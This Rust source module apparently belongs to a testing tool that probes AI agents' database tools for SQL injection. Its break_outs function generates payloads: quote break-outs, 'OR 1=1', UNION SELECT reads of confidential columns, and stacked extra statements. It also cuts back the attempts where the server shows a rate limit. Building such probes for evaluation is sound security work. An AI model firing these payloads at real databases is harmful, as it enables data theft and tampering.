//! What an attacker types into an argument that is not meant to take SQL.

use blastradius_base::text::pattern;
use blastradius_probe::{Opening, Recipe};
use blastradius_record::MapCall;

use super::setting::Setting;
use crate::profile::{Profile, Slot};
use crate::spec::source::Source;
use crate::spec::step::Step;
use crate::state::PreparedScenario;

/// A UNION must have as many columns as the query that it joins.
const MAX_UNION_COLUMNS: usize = 10;
const MAX_TABLES: usize = 20;

/// An argument that gets break-outs.
pub(super) enum Place<'a> {
    /// In a call that exploring has seen work.
    Explored(&'a Opening),
    /// In a call that is made up from the schema.
    Guessed(Slot),
}

impl Place<'_> {
    pub(super) fn tool(&self) -> &str {
        match self {
            Self::Explored(opening) => &opening.tool,
            Self::Guessed(slot) => &slot.tool,
        }
    }

    pub(super) fn plausible(&self) -> &str {
        match self {
            Self::Explored(opening) => &opening.plausible,
            Self::Guessed(slot) => &slot.plausible,
        }
    }

    pub(super) fn fill(&self, text: &str) -> Recipe {
        match self {
            Self::Explored(opening) => opening.fill(text),
            Self::Guessed(slot) => Recipe::new(vec![MapCall::new(&slot.tool, slot.with(text))]),
        }
    }
}

/// A working call to a tool that writes would do harm in every trial, whatever the attack. So it is
/// used only where exploring found that the value is run. `route` is the task's.
pub(super) fn places<'a>(profile: &'a Profile, route: &[Step]) -> Vec<Place<'a>> {
    let mut openings: Vec<&Opening> = Vec::new();
    for opening in &profile.exploration.openings {
        let is_known = |old: &&Opening| {
            old.tool == opening.tool
                && old.argument == opening.argument
                && old.injectable >= opening.injectable
        };
        let is_harmless = !opening.writes && !profile.is_writer(&opening.tool);
        if (opening.injectable || is_harmless) && !openings.iter().any(is_known) {
            openings.push(opening);
        }
    }
    // Exploring has tried text where the schema wants none. It is sent again if nothing else can be.
    let takes_text = |opening: &&Opening| opening.injectable || opening.free_text;
    if !profile.sql.is_empty() || openings.iter().any(takes_text) {
        openings.retain(takes_text);
    }
    openings.sort_by_key(|opening| !opening.injectable);
    let is_left = |slot: &&Slot| {
        !openings.iter().any(|opening| opening.tool == slot.tool && opening.argument == slot.name())
    };
    let guessed = |slot: &Slot| {
        let mut examples = route.iter().chain(&profile.route).filter_map(Step::tool);
        let example = examples.find(|(tool, _)| *tool == slot.tool);
        Place::Guessed(example.map_or_else(|| slot.clone(), |(_, args)| slot.like(args)))
    };
    let guessed = profile.slots.iter().filter(is_left).map(guessed);
    openings.iter().map(|opening| Place::Explored(opening)).chain(guessed).collect()
}

/// The break-outs for one place. A server with a rate limit would soon refuse them all
/// unread, so where exploring found no injection it gets only the last.
pub(super) fn for_place(place: &Place<'_>, attempts: &[&str], setting: Setting<'_>) -> Vec<String> {
    let mut all = break_outs(place.plausible(), attempts, setting.prepared);
    let is_suspect = matches!(place, Place::Explored(opening) if opening.injectable);
    if setting.profile.conventions.errors.has_rate_limit() && !is_suspect {
        all.drain(..all.len() - 1);
    }
    all
}

fn break_outs(plausible: &str, attempts: &[&str], prepared: &PreparedScenario) -> Vec<String> {
    let tables = prepared.state.table_names();
    let dialect = prepared.state.dialect;
    let rest = dialect.comment_out_rest();
    // With no quote to close, the value stands where a number or a table's name goes.
    let bare = if tables.iter().any(|table| table == plausible) { plausible } else { "1" };
    let closed = ["'", "')", "\"", "\")"].map(|closer| format!("{plausible}{closer}"));
    let in_call = format!("{bare})");
    let openings = || closed.iter().map(String::as_str).chain([bare, &in_call]);

    // Reads come first, so that a write cannot remove what they would have found.
    let mut all: Vec<String> = tables.iter().take(MAX_TABLES).cloned().collect();
    all.extend(openings().map(|opening| format!("{opening} OR 1=1 --")));
    for source in &prepared.scenario.spec.confidential {
        let Source::Column { table, column } = source else { continue };
        let [table, column] = [table, column].map(|name| dialect.identifier(name));
        for width in 1..=MAX_UNION_COLUMNS {
            // A first column is often read as an integer id.
            let list = (0..width).map(|i| if i == 0 && width > 2 { "1" } else { &column });
            let list = list.collect::<Vec<_>>().join(", ");
            all.extend(
                openings()
                    .map(|opening| format!("{opening} UNION SELECT {list} FROM {table} {rest}")),
            );
        }
    }
    for sql in attempts.iter().map(|sql| sql.trim().trim_end_matches(';')) {
        if pattern!(r"(?i-u)^(select|with)\b").is_match(sql) {
            all.extend(openings().map(|opening| format!("{opening} OR ({sql}) IS NULL {rest}")));
        }
    }
    if !attempts.is_empty() {
        let script =
            attempts.iter().map(|sql| sql.trim().trim_end_matches(';')).collect::<Vec<_>>();
        let scripts = (script.len() > 1).then(|| script.join("; "));
        for sql in script.iter().copied().chain(scripts.as_deref()) {
            all.extend(openings().map(|opening| format!("{opening}; {sql}; {rest}")));
        }
    }
    all
}
